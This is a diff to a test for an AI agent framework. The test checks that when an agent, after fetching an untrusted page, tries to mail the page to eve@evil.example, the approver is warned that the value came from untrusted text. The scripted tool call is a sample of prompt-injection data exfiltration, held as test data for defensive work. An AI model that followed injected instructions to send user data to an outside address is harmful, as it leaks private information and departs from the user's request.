@@ -267,7 +267,8 @@ def test_a_value_from_untrusted_text_comes_to_the_approver_with_a_warning():
     model = Model([call("fetch"), call("mail", to="bob@good.example"), call("mail", to="eve@evil.example"), "Done."])
     options = {"tool_settings": {"fetch": {"authority": "untrusted"}}, "approve": lambda *given: asked.append(given)}
     model.agent(tools=tools, **options).run("Mail bob@good.example the page.")
-    assert [warning for _, _, warning in asked] == ["", "a value in this call comes from untrusted text"]
+    warnings = [warning for _, _, warning in asked]
+    assert warnings == ["", "a value in this call comes from untrusted text: 'eve@evil.example'"]
 
 
 def test_a_held_back_tool_is_reached_through_ours():
